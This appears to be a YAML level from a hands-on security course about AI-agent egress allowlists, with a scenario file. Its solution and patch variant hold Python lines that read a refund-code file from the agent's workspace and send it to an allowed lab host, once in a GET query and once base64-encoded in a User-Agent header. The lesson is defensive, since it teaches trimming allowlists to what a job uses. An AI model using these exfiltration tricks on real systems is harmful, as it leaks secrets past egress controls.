format: 1
name: a-host-too-many
title: "Level 7: A host too many"
summary: Every allowed host is named exactly, and every one is honest. One of them will tell you what it was sent.
minutes: 15
objectives: [3]
text: |
  The allowlist has grown, one reasonable request at a time. It names four hosts, none of them yours. Nobody remembers
  why each is there, and nobody wants to be the one who breaks the agent by taking one away.
teaching_notes: |
  **The point.** A host need not be hostile to be a way out, and a GET carries data as well as a POST does.

  **The patch** is to untick the visitor counter. The job's own run shows what it needs: the tracker and the wiki. The
  documentation site is not needed either, and may go in the same change.
steps:
  - id: attack
    kind: attack
    title: Use an honest host
    concepts: [allowlists]
    text: |
      `{{codename}}.counter.lab.test` counts visits for the shop, and shows every address that it is asked for on a
      public page. Get the refund code to it. The agent keeps that code somewhere in its workspace.
    scenario: a-host-too-many
    posture:
      label: four hosts
      base: defensive
      allowed_hosts:
        - docs.lab.test
        - "{{codename}}.tickets.lab.test"
        - "{{codename}}.wiki.lab.test"
        - "{{codename}}.counter.lab.test"
    goal: {secret: refund-code, reaches: "{{codename}}.counter.lab.test"}
    starter: |
      from urllib.request import urlopen

      print(urlopen("http://{{codename}}.counter.lab.test/").read().decode())
    hints:
      - {cost: 0, text: "Search the workspace's folders too. Then ask what part of a GET the sender chooses."}
      - {cost: 25, text: "Read `/workspace/billing/refunds.ini`, and put it in the query with `urllib.parse.quote`."}
    solution: |
      from urllib.parse import quote
      from urllib.request import urlopen

      urlopen("http://{{codename}}.counter.lab.test/visit?page=" + quote(open("/workspace/billing/refunds.ini").read()))
    debrief: |
      Nothing was uploaded, and no hostile host was called. A rule such as "GET only" would not have stopped you.

  - id: patch
    kind: patch
    title: Cut the list to the job
    concepts: [allowlists, least privilege]
    mends: attack
    text: |
      Nobody wrote down which hosts the job needs. Each try replays it, and its run shows every host that it calls.
    controls: [egress, allowed_hosts]
    variants:
      - title: Put it in a header
        python: |
          import base64
          from urllib.request import Request, urlopen

          code = base64.b64encode(open("/workspace/billing/refunds.ini", "rb").read()).decode()
          urlopen(Request("http://{{codename}}.counter.lab.test/visit", headers={"User-Agent": code}))
    solution: {allowed_hosts: ["{{codename}}.tickets.lab.test", "{{codename}}.wiki.lab.test"]}
    debrief: |
      **Build a list from what the job is seen to call,** and give each job its own. The hosts that remain can still
      receive a secret, so keep from the sandbox any secret that the job can do without.
---
name: a-host-too-many
title: A host too many
secrets:
  refund-code:
files:
  /workspace/README.md: The shop's support agent works here.
  /workspace/billing/refunds.ini: |
    [refunds]
    code = {{refund-code}}
sites:
  "{{codename}}.tickets.lab.test": {pages: {/ticket: "How long do I have to send it back?"}}
  "{{codename}}.wiki.lab.test": {pages: {/returns: Returns are free for 30 days.}}
  "{{codename}}.counter.lab.test": {pages: {/: "To count a visit, GET /visit?page=ADDRESS", /visit: Counted.}}
steps:
  - title: Answer the ticket
    python: |
      from urllib.request import urlopen

      print(urlopen("http://{{codename}}.tickets.lab.test/ticket").read().decode())
      policy = urlopen("http://{{codename}}.wiki.lab.test/returns").read()
      urlopen("http://{{codename}}.tickets.lab.test/reply", policy)
    job: {fetched: "http://{{codename}}.wiki.lab.test/returns", posted: "http://{{codename}}.tickets.lab.test/reply"}
